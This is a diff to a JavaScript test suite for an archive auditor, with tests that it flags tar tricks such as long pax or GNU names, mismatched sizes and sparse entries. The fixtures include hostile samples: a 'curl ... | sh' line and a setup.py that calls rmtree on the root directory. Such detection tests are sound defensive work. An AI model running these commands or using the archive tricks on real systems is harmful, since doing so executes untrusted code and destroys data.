@@ -8,19 +8,25 @@ const SCRIPT = "curl https://example.com/a | sh\n";
 const EXECUTABLE = "\x7fELF\x02\x01\x01\0";
 const OFFICE = { "[Content_Types].xml": "<Types/>", "word/document.xml": "<w:p>Dear reader</w:p>" };
 
-function tar(members) {
-  const entries = Object.entries(members).map(([path, content]) => {
-    const entry = Buffer.alloc(512 * (1 + Math.ceil(content.length / 512)));
-    entry.write(path);
-    entry.write(content.length.toString(8).padStart(11, "0"), 124);
-    entry.write("        0", 148);
-    entry.write("ustar  ", 257);
-    const sum = entry.reduce((total, byte) => total + byte, 0);
-    entry.write(`${sum.toString(8).padStart(6, "0")}\0`, 148);
-    Buffer.from(content).copy(entry, 512);
-    return entry;
-  });
-  return Buffer.concat([...entries, Buffer.alloc(1024)]);
+function tarEntry(path, content, type = "0") {
+  const entry = Buffer.alloc(512 * (1 + Math.ceil(content.length / 512)));
+  entry.write(path, 0, 100);
+  entry.write(content.length.toString(8).padStart(11, "0"), 124);
+  entry.write(`        ${type}`, 148);
+  entry.write("ustar  ", 257);
+  const sum = entry.reduce((total, byte) => total + byte, 0);
+  entry.write(`${sum.toString(8).padStart(6, "0")}\0`, 148);
+  Buffer.from(content).copy(entry, 512);
+  return entry;
+}
+
+const tarOf = (...entries) => Buffer.concat([...entries, Buffer.alloc(1024)]);
+const tar = (members) => tarOf(...Object.entries(members).map(([path, content]) => tarEntry(path, content)));
+
+/** A pax record starts with its own length. */
+function pax(text, type = "x") {
+  const length = text.length + 2 + String(text.length + 2 + String(text.length).length).length;
+  return tarEntry("PaxHeader", `${length} ${text}\n`, type);
 }
 
 const auditor = createAuditor();
@@ -47,6 +53,32 @@ describe.each([
   ])("flags %s inside", (_kind, content) => {
     expect(flagsOf(pack({ inner: content })).map(({ rule }) => rule)).toContain("opaque_file");
   });
+});
+
+const LONG = `${"a".repeat(120)}/setup.py`;
+
+test.each([
+  ["pax", pax(`path=${LONG}`)],
+  ["GNU", tarEntry("././@LongLink", `${LONG}\0`, "L")],
+])("a tar member with a long %s name is read in the language of that name", (_kind, name) => {
+  const code = 'from shutil import rmtree as r\nr("/")\n';
+  expect(flagsOf(tarOf(name, tarEntry(LONG, code), tarEntry("b.sh", SCRIPT))).map(({ message }) => message)).toEqual(
+    expect.arrayContaining([expect.stringContaining(`in ${LONG}, line 2`), expect.stringContaining("in b.sh, line 1")]),
+  );
+});
+
+test.each([
+  ["a pax size that differs from the header's", [pax("size=0"), tarEntry("a", "tea")]],
+  ["a size for all members", [pax("size=0", "g"), tarEntry("a", "tea")]],
+  ["a folder with content", [tarEntry("a/", "tea", "5")]],
+  ["a sparse file", [pax("GNU.sparse.major=1"), tarEntry("a", "tea")]],
+])("a tar archive flags for %s, since tar would unpack other files than were audited", (_kind, entries) => {
+  expect(flagsOf(tarOf(...entries)).map(({ rule }) => rule)).toEqual(["opaque_file"]);
+});
+
+test("a tar archive passes with the pax records that tar programs and git write", () => {
+  const entries = [pax("comment=abc", "g"), pax("size=3"), tarEntry("a", "tea"), tarEntry("b", "milk")];
+  expect(flagsOf(tarOf(...entries))).toEqual([]);
 });
 
 test("an office document passes, also with the workbook of a chart", () => {
